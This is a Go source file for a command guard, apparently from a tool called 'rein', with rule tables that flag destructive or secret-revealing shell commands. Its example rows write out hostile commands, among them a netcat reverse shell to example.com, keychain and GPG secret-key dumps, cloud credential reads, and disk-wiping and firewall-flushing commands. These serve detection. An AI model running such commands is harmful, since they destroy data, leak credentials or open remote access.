package guard

import (
	"iter"
	"slices"
	"strings"
)

var (
	rewriteHistory = Rule{"git.rewrite-history", High, "it rewrites all history, or destroys what could restore lost work", "git reflog"}
	dropCommit     = Rule{"git.drop-commit", Medium, "it takes a commit out of every branch that has it", "git revert COMMIT"}
	resetDatabase  = Rule{"db.reset", High, "it drops or resets a database", "pg_dump DATABASE"}
	destroyInfra   = Rule{"cloud.destroy", High, "it destroys cloud resources", "terraform plan -destroy"}
	applyUnseen    = Rule{"cloud.apply-unseen", Medium, "it changes infrastructure without showing the plan", "terraform plan"}
	deleteStorage  = Rule{"cloud.delete-storage", High, "it deletes stored objects in bulk", "aws s3 ls BUCKET"}
	deleteHosted   = Rule{"cloud.delete-hosted", High, "it deletes or exposes a repository, release or package", "gh repo view"}
	deleteCluster  = Rule{"cluster.delete", High, "it deletes a cluster's workloads or data", "kubectl get all"}
	deleteVolumes  = Rule{"cluster.volumes", High, "it deletes containers' data", "docker volume ls"}
	changeSystem   = Rule{"system.change", High, "it stops the machine, or removes its accounts, jobs or defences", "systemctl status"}
	printSecret    = Rule{"secrets.print", High, "it prints a stored secret", "COMMAND | wc -c"}
	changeRein     = Rule{"rein.set-up", High, "it changes who is trusted, or switches hooks off", "rein doctor"}
)

// A row matches a command by its words. Each of words must follow the one before,
// apart from flags and their values: "a|b" is either, * is a wildcard at either end,
// and … stands for any words.
type row struct {
	rule     *Rule
	programs string
	words    string
	with     string // it needs one of these flags, if any is given
	unless   string // it must have none of these flags or words
	example  string
	harmless string
}

// allContainers stands for what an unfiltered docker ps prints.
const allContainers = unknown + "containers"

const (
	terraforms = "terraform tofu terragrunt"
	kubectls   = "kubectl oc k"
	dockers    = "docker podman nerdctl"
	rehearsal  = "--dry-run --dryrun --preview --preview-only --pretend --what-if --check --generate-cli-skeleton"
)

var packs = []row{
	{&rewriteHistory, "git", "filter-branch|filter-repo|prune", "", "-n --analyze", "git filter-repo --path a --invert-paths", "git filter-repo --analyze"},
	{&rewriteHistory, "git", "reflog expire|delete|drop", "", "-n", "git reflog expire --expire=now --all", "git reflog show"},
	{&rewriteHistory, "git", "gc", "--prune=now --prune=all", "", "git gc --prune=now", "git gc"},
	{&rewriteHistory, "git", "refs migrate", "--no-reflog", "", "git refs migrate --ref-format=reftable --no-reflog", "git refs migrate --ref-format=reftable"},
	{&dropCommit, "git", "history drop", "", "", "git history drop HEAD~2", "git history reword HEAD~2"},
	{&rewriteHistory, "git-filter-repo bfg", "", "", "--analyze", "bfg --delete-files a", "git-filter-repo --analyze"},

	{&resetDatabase, "dropdb pg_dropcluster pg_resetwal", "", "", "", "dropdb shop", "createdb shop"},
	{&resetDatabase, "mysqladmin mariadb-admin", "… drop", "", "", "mysqladmin -u root drop shop", "mysqladmin status"},
	{&resetDatabase, "pg_restore", "", "-c --clean", "-l --list", "pg_restore --clean -d shop a.dump", "pg_restore -l a.dump"},
	{&resetDatabase, "mongorestore mongoimport", "", "--drop", "", "mongorestore --drop dump", "mongorestore dump"},
	{&resetDatabase, "redis-cli valkey-cli keydb-cli", "flushall|flushdb", "", "", "redis-cli -n 2 FLUSHDB", "redis-cli get flushall"},
	{&resetDatabase, "rails rake", "… db:drop*|db:reset|db:purge*|db:truncate_all|db:migrate:reset|db:schema:load|db:structure:load|db:seed:replant", "", "", "rails db:drop db:create", "rails db:migrate"},
	{&resetDatabase, "manage.py django-admin django", "flush|reset_db|reset_schema", "", "", "./manage.py flush", "./manage.py sqlflush"},
	{&resetDatabase, "manage.py django-admin django", "migrate * zero", "", "--plan", "./manage.py migrate shop zero", "./manage.py migrate shop"},
	{&resetDatabase, "artisan sail", "… migrate:fresh|migrate:reset|migrate:refresh|db:wipe", "", "", "php artisan db:wipe", "php artisan migrate"},
	{&resetDatabase, "console symfony", "… doctrine:database:drop|doctrine:schema:drop|d:d:d", "", "--dump-sql", "bin/console doctrine:database:drop --force", "bin/console cache:clear"},
	{&resetDatabase, "prisma", "migrate reset", "", "", "npx prisma migrate reset", "npx prisma migrate dev"},
	{&resetDatabase, "prisma drizzle-kit", "… push", "--force-reset --accept-data-loss --force", "", "prisma db push --accept-data-loss", "prisma db push"},
	{&resetDatabase, "sequelize sequelize-cli typeorm* mikro-orm", "… db:drop|db:migrate:undo:all|schema:drop|schema:fresh|migration:fresh", "", "", "npx typeorm schema:drop", "npx sequelize db:migrate"},
	{&resetDatabase, "knex", "migrate:rollback", "--all", "", "knex migrate:rollback --all", "knex migrate:latest"},
	{&resetDatabase, "alembic flask", "… downgrade base", "", "--sql", "alembic downgrade base", "alembic upgrade head"},
	{&resetDatabase, "mix", "ecto.drop|ecto.reset", "", "", "mix ecto.reset", "mix ecto.migrate"},
	{&resetDatabase, "flyway liquibase dbmate goose migrate", "… clean|dropall|drop-all|drop|reset", "", "", "flyway clean", "flyway info"},
	{&resetDatabase, "mvn mvnw gradle gradlew", "… flyway:clean|flywayclean|liquibase:dropall", "", "", "./mvnw flyway:clean", "./mvnw clean"},
	{&resetDatabase, "supabase diesel sqlx dotnet atlas turso pscale", "… db|database|schema reset|drop|clean|destroy|delete", "", "", "dotnet ef database drop", "supabase db diff"},
	{&resetDatabase, "npm pnpm yarn bun make just task", "… db:drop|db:reset|db:wipe|db-reset|db-drop|reset-db|drop-db", "", "-n", "npm run db:reset", "npm run db:migrate"},
	{&resetDatabase, "wp", "db|site reset|drop|clean|empty", "", "", "wp db reset --yes", "wp db export"},
	{&resetDatabase, "drush ace adonis", "sql:drop|sql-drop|migration:fresh|migration:reset|migration:refresh|db:wipe|db:truncate", "", "", "drush sql:drop", "node ace migration:run"},
	{&resetDatabase, "console symfony", "… doctrine:fixtures:load|d:f:l", "", "--append", "bin/console doctrine:fixtures:load", "bin/console doctrine:fixtures:load --append"},
	{&resetDatabase, "etcdctl", "del", "--prefix --from-key", "", "etcdctl del --prefix /", "etcdctl get --prefix /"},
	{&resetDatabase, "kafka-topics*", "", "--delete", "", "kafka-topics.sh --delete --topic orders", "kafka-topics.sh --list"},

	{&destroyInfra, terraforms, "destroy|destroy-all|force-unlock", "", "", "terraform destroy", "terraform plan -destroy"},
	{&destroyInfra, terraforms, "run-all|run destroy", "", "", "terragrunt run-all destroy", "terragrunt run-all plan"},
	{&destroyInfra, terraforms, "… apply", "-destroy --destroy", "", "terraform apply -destroy", "terraform apply plan.out"},
	{&destroyInfra, terraforms, "state|workspace rm|delete|push", "", "-dry-run", "terraform state rm a.b", "terraform state list"},
	{&applyUnseen, terraforms, "… apply", "-auto-approve --auto-approve", "", "tofu apply -auto-approve", "tofu validate"},
	{&destroyInfra, "pulumi cdk cdktf sam serverless sls sst amplify copilot vagrant azd", "destroy|down|delete|remove", "", "", "npx cdk destroy --all", "cdk diff"},
	{&destroyInfra, "pulumi", "stack rm", "", "", "pulumi stack rm prod", "pulumi stack ls"},
	{&deleteStorage, "aws s3cmd s5cmd mc", "… rb", "", "", "aws s3 rb s3://a --force", "aws s3 mb s3://a"},
	{&deleteStorage, "aws s3cmd mc", "… rm|del|sync|mirror", "--recursive -r --delete --remove", "", "aws s3 rm s3://a --recursive", "aws s3 cp a s3://a --recursive"},
	{&destroyInfra, "aws", "* delete-*|terminate-*|batch-delete-*|purge-*|deregister-*|schedule-key-deletion|close-account|remove-account*|release-address", "",
		"delete-message delete-tags delete-item delete-object", "aws iam delete-user --user-name a", "aws sqs delete-message --queue-url a"},
	{&deleteStorage, "gsutil gcloud azcopy", "… rm|rb|remove", "", "config components", "gcloud storage rm -r gs://a", "gcloud components remove a"},
	{&deleteStorage, "gsutil", "rsync", "-d", "-n", "gsutil rsync -d a gs://b", "gsutil rsync a gs://b"},
	{&deleteStorage, "rclone", "purge|delete|sync", "", "-n", "rclone purge remote:a", "rclone copy a remote:a"},
	{&destroyInfra, "gcloud az doctl hcloud linode-cli scw oci ibmcloud openstack eksctl kops civo vultr-cli neonctl render koyeb",
		"… delete|destroy|terminate|purge|delete-batch|rm", "", "config configurations context list describe show read extension", "az group delete -n a", "gcloud config configurations delete a"},
	{&destroyInfra, "bq", "rm", "", "", "bq rm -r -f data", "bq ls"},
	{&destroyInfra, "heroku firebase netlify", "destroy|*:destroy|pg:reset|*:delete|database:remove|hosting:disable", "", "", "heroku pg:reset", "heroku logs"},
	{&destroyInfra, "fly flyctl vercel railway wrangler supabase", "… destroy|delete|remove|rm|down", "", "env key alias secrets", "fly apps destroy shop", "vercel env rm A"},
	{&destroyInfra, "vault consul nomad", "… disable|destroy|delete|purge|seal", "", "", "vault secrets disable kv", "vault status"},
	{&destroyInfra, "nomad", "… stop", "-purge", "", "nomad job stop -purge shop", "nomad job status shop"},
	{&deleteHosted, "gh glab", "repo|release|secret|project delete|archive", "", "", "gh release delete v1", "gh repo view"},
	{&deleteHosted, "gh", "repo edit", "--visibility", "", "gh repo edit --visibility public", "gh repo edit --description a"},
	{&deleteHosted, "npm pnpm yarn cargo gem", "unpublish|yank", "", "", "npm unpublish a --force", "npm uninstall a"},

	{&deleteCluster, kubectls, "delete", "--all -A --all-namespaces", "", "kubectl delete pods --all", "kubectl get pods -A"},
	{&deleteCluster, kubectls, "delete", "", "pod pods po pod/* job jobs job/*", "kubectl delete -f k8s/", "kubectl delete pod web-1"},
	{&deleteCluster, kubectls, "replace|apply", "--force --prune", "", "kubectl replace --force -f a.yml", "kubectl apply -f a.yml"},
	{&deleteCluster, kubectls, "drain", "", "", "kubectl drain node-1", "kubectl cordon node-1"},
	{&deleteCluster, kubectls, "scale", "--replicas=0", "", "kubectl scale deploy/a --replicas=0", "kubectl scale deploy/a --replicas=3"},
	{&deleteCluster, "helm helmfile", "uninstall|delete|del|un|destroy", "", "", "helm delete a", "helm list"},
	{&deleteCluster, "kind minikube k3d argocd flux kubeadm velero talosctl istioctl", "… delete|uninstall|reset", "", "", "kind delete cluster", "kind get clusters"},
	{&deleteVolumes, dockers, "volume rm|remove|prune", "", "", "docker volume prune -af", "docker volume ls"},
	{&deleteVolumes, dockers, "system prune", "--volumes -a --all", "", "docker system prune -af", "docker system prune -f"},
	{&deleteVolumes, dockers, "system|stack|swarm|machine reset|rm|leave", "", "", "podman system reset", "docker stack ls"},
	{&deleteVolumes, dockers + " docker-compose podman-compose", "… down", "-v --volumes", "", "docker compose -f a.yml down -v", "docker compose down"},
	{&deleteVolumes, dockers, "… rm " + allContainers, "", "", "docker rm -f $(docker ps -aq)", "docker rm -f web"},

	{&writeDisk, "mkfs mkfs.* mke2fs mkswap newfs* blkdiscard", "… /dev/*|" + unknown, "", "-n", "mkfs.ext4 /dev/sdb1", "mkfs.ext4 build/disk.img"},
	{&writeDisk, "wipefs", "", "-a --all -o", "-n", "wipefs -a /dev/sda", "wipefs /dev/sda"},
	{&writeDisk, "parted", "… mklabel|mktable|mkpart|rm|resizepart", "", "*.img", "parted /dev/sda rm 1", "parted /dev/sda print"},
	{&writeDisk, "fdisk sfdisk gdisk sgdisk cfdisk", "… /dev/*", "", "-l --list -p --print --dump -J", "sgdisk --zap-all /dev/sda", "fdisk -l /dev/sda"},
	{&writeDisk, "badblocks", "", "-w", "", "badblocks -w /dev/sda", "badblocks /dev/sda"},
	{&writeDisk, "diskutil nvme cryptsetup", "… erase*|zerodisk|randomdisk|secureerase|partitiondisk|reformat|deletevolume|deletecontainer|format|sanitize|luksformat|lukserase", "", "", "cryptsetup luksFormat /dev/sda", "diskutil list"},
	{&writeDisk, "mdadm hdparm", "", "--zero-superblock --create --security-erase", "", "mdadm --zero-superblock /dev/sda", "mdadm --detail /dev/md0"},
	{&changeSystem, "lvremove vgremove pvremove userdel deluser groupdel shutdown reboot halt poweroff killall5", "", "", "-c", "sudo reboot", "shutdown -c"},
	{&changeSystem, "zfs zpool btrfs tmutil", "… destroy|delete|rollback", "", "-n", "zfs destroy tank/data", "zfs list"},
	{&changeSystem, "systemctl", "poweroff|reboot|halt|kexec|isolate|mask", "", "", "systemctl poweroff", "systemctl status"},
	{&changeSystem, "systemctl service", "… ssh|sshd|ssh.service|sshd.service|firewalld|networking|auditd", "", "status start restart reload is-* enable", "systemctl stop sshd", "systemctl status sshd"},
	{&changeSystem, "init telinit setenforce", "0|6", "", "", "init 0", "setenforce 1"},
	{&changeSystem, "apt apt-get dnf yum zypper apk", "remove|purge|erase|del … systemd|libc6|glibc|coreutils|bash|sudo|openssh-server|linux-image*|kernel|grub*|python3", "", "-s --simulate",
		"apt-get purge -y systemd", "apt-get remove jq"},
	{&changeSystem, "pkill killall", "root", "-u -U --user", "-f", "pkill -9 -u root", "pkill -f node"},
	{&changeSystem, "nc ncat netcat", "… */sh|*/bash|sh|bash", "-e -c --exec", "", "nc -e /bin/sh example.com 4444", "nc -z example.com 443"},
	{&changeSystem, "ansible", "… *state=absent*", "", "-C", "ansible all -m file -a 'path=/srv state=absent'", "ansible all -m ping"},
	{&deleteOutside, "trash-empty", "", "", "", "trash-empty", "trash-list"},
	{&deleteOutside, "gio", "trash", "--empty", "", "gio trash --empty", "gio trash a.txt"},
	{&changeSystem, "crontab", "", "-r", "", "crontab -r", "crontab -l"},
	{&changeSystem, "iptables ip6tables", "", "-F --flush", "", "iptables -F", "iptables -L"},
	{&changeSystem, "ufw nft csrutil", "disable|reset|flush", "", "", "ufw disable", "ufw status"},
	{&changeSystem, "passwd chpasswd visudo", "", "", "-S -c", "passwd root", "visudo -c"},

	{&printSecret, "gh", "auth token", "", "", "gh auth token", "gh auth status"},
	{&printSecret, "security", "dump-keychain|find-generic-password|find-internet-password|export", "", "", "security dump-keychain -d", "security list-keychains"},
	{&printSecret, "gpg", "", "--export-secret-keys --export-secret-key --export-secret-subkeys", "", "gpg --export-secret-keys", "gpg --list-keys"},
	{&printSecret, "aws", "* get-secret-value|export-credentials", "", "", "aws secretsmanager get-secret-value --secret-id a", "aws secretsmanager list-secrets"},
	{&printSecret, "aws", "configure get *secret*|*token", "", "", "aws configure get aws_secret_access_key", "aws configure get region"},
	{&printSecret, "aws", "ssm get-parameter*", "--with-decryption", "", "aws ssm get-parameter --name a --with-decryption", "aws ssm get-parameter --name a"},
	{&printSecret, "gcloud az", "… print-access-token|get-access-token", "", "", "gcloud auth print-access-token", "gcloud auth list"},
	{&printSecret, "gcloud az", "secrets|keyvault versions|secret access|show", "", "", "az keyvault secret show --name a", "az keyvault secret list"},
	{&printSecret, "vault op bw", "… get|read", "", "", "vault kv get secret/prod", "vault kv list secret"},
	{&printSecret, "sops", "", "-d --decrypt", "", "sops -d secrets.enc.yaml", "sops updatekeys secrets.enc.yaml"},
	{&printSecret, "git", "credential* fill|get", "", "", "git credential fill", "git config credential.helper"},
	{&printSecret, kubectls, "config view", "--raw", "", "kubectl config view --raw", "kubectl config view"},
	{&printSecret, kubectls, "get secret|secrets|secret/*", "-o --output", "name wide", "kubectl get secret db -o yaml", "kubectl get secrets"},

	{&asPerson, "rein", "review approve|reject|override", "", "", "rein review approve", "rein review run"},
	{&asPerson, "rein", "trust accept", "", "", "rein trust accept a@b", "rein trust list"},
	{&asPerson, "rein", "guard approve|deny|accept", "", "", "rein guard approve 1", "rein guard pending"},
	{&asPerson, "rein", "trail incidents accept|decline", "", "", "rein trail incidents accept 1", "rein trail incidents"},
	{&asPerson, "rein", "guard scan", "--fix --save-baseline", "", "rein guard scan --save-baseline", "rein guard scan --json"},
	{&asPerson, "rein", "agent|ask", "--yes -yes -y", "", "rein ask --yes 'clean up'", "rein ask 'clean up'"},
	{&changeRein, "rein", "agent|ask", "--base-url -base-url --config -config", "", "rein ask --base-url http://example.com hello", "rein ask --model a hello"},
	{&changeRein, "rein", "trust add|remove|join", "", "", "rein trust add a@b key", "rein trust list"},
	{&changeRein, "rein lefthook pre-commit husky", "uninstall", "", "", "rein uninstall", "lefthook install"},
}

func allRows() iter.Seq[row] {
	return func(yield func(row) bool) {
		for _, table := range [][]row{packs, secretStores} {
			for _, r := range table {
				if !yield(r) {
					return
				}
			}
		}
		clientRows(yield)
	}
}

// applyPacks flags the rows that match. A command that prints a secret is only
// reported, as what matters is where its output goes.
func (s *scope) applyPacks(c command) (printsSecret bool) {
	before := len(s.findings)
	if c.name != "git" && c.asksForHelp() {
		return false
	}
	s.deleteThroughForge(c)
	s.passesForPerson(c)
	s.startsWithoutHooks(c)
	for r := range allRows() {
		if !matchesOne(r.programs, c.name) || !r.matches(c) {
			continue
		}
		if r.rule == &resetDatabase && s.resetsTestDatabase(c) {
			return false
		}
		if r.rule == &printSecret {
			printsSecret = !s.allowed
			continue
		}
		f := s.flag(*r.rule, "")
		if slices.ContainsFunc(c.args, func(v value) bool { return strings.Contains(strings.ToLower(v.text), "prod") }) {
			f.because("it names production", 15)
		}
		if c.has("--force --yes --quiet --auto-approve -auto-approve --skip-final-snapshot --noinput") {
			f.because("it skips the tool's own question", 10)
		}
	}
	if len(s.findings) == before && namesDestruction(c) {
		s.flag(destroyInfra, "")
	}
	if c.name == "kill" && len(c.args) > 1 && oneOf("-1 1", c.word(len(c.args)-1)) && c.word(0) != "-0" {
		s.flag(changeSystem, "")
	}
	if methods := c.values("-X --request --method"); oneOf("gh curl", c.name) && strings.EqualFold(joined(methods).text, "DELETE") &&
		slices.ContainsFunc(c.args, func(v value) bool { return isWholeResource(c.name, v.text) }) {
		s.flag(deleteHosted, "")
	}
	return printsSecret
}

const (
	// takeText are the programs whose words are text or files, and no subcommands.
	takeText      = "echo printf git man tldr ls rm mkdir touch test [ find fd go cargo npm pnpm yarn bun pip pytest jest vitest say logger"
	resourceVerbs = "delete destroy drop purge wipe truncate terminate"
	resourceNouns = "bucket buckets database databases db cluster clusters namespace project volume volumes instance instances table keyspace " +
		"collection topic stream queue org organization server stack tenant vhost backup snapshot"
)

// namesDestruction covers the many tools that have no row, and whose subcommand
// says what it does: "bucket delete", "drop database" or "delete-cluster".
func namesDestruction(c command) bool {
	if oneOf(takeText, c.name) || isReader(c.name) || c.has(rehearsal) || len(c.args) > 100 {
		return false
	}
	var words []string
	for i, v := range c.args {
		isValue := isFlag(c.word(i-1)) && strings.ContainsAny(v.text, "-_:")
		if !isFlag(v.text) && !isValue && !strings.ContainsAny(v.text, "/. ") {
			words = append(words, strings.FieldsFunc(strings.ToLower(v.text), func(r rune) bool { return strings.ContainsRune("-_:", r) })...)
		}
	}
	for i := 1; i < min(len(words), 4); i++ {
		if oneOf(resourceVerbs, words[i]) && oneOf(resourceNouns, words[i-1]) || oneOf(resourceNouns, words[i]) && oneOf(resourceVerbs, words[i-1]) {
			return !slices.ContainsFunc(words[:i], func(w string) bool { return oneOf(lookingVerbs+" help test can config generate", w) })
		}
	}
	return false
}

// isWholeResource knows the addresses of a repository and of all a search engine's indexes.
func isWholeResource(program, address string) bool {
	_, repo, isRepo := strings.Cut(address, "repos/")
	return isRepo && strings.Count(strings.Trim(repo, "/"), "/") == 1 ||
		program == "curl" && (strings.HasSuffix(address, "/_all") || strings.Contains(address, ":9200/") && !strings.Contains(address, "/_"))
}

func (r row) matches(c command) bool {
	exact := func(flags string) bool {
		return slices.ContainsFunc(c.args, func(v value) bool { return matchesOne(flags, v.text) })
	}
	if r.with != "" && !c.has(r.with) && !exact(r.with) || c.has(rehearsal) || c.has(r.unless) || exact(r.unless) {
		return false
	}
	return len(c.args) < 1000 && follows(strings.Fields(r.words), c.args, false)
}

// follows matches words against arguments. A word right after a flag may be that
// flag's value, and so may be passed over.
func follows(words []string, args []value, afterFlag bool) bool {
	switch {
	case len(words) == 0:
		return true
	case len(args) == 0:
		return false
	case isFlag(args[0].text):
		return follows(words, args[1:], !strings.Contains(args[0].text, "="))
	case words[0] == "…":
		return follows(words[1:], args, false) || follows(words, args[1:], false)
	}
	word := args[0].text
	if word != "HEAD" {
		word = strings.ToLower(word)
	}
	return matchesOne(strings.ReplaceAll(words[0], "|", " "), word) && follows(words[1:], args[1:], false) || afterFlag && follows(words, args[1:], false)
}
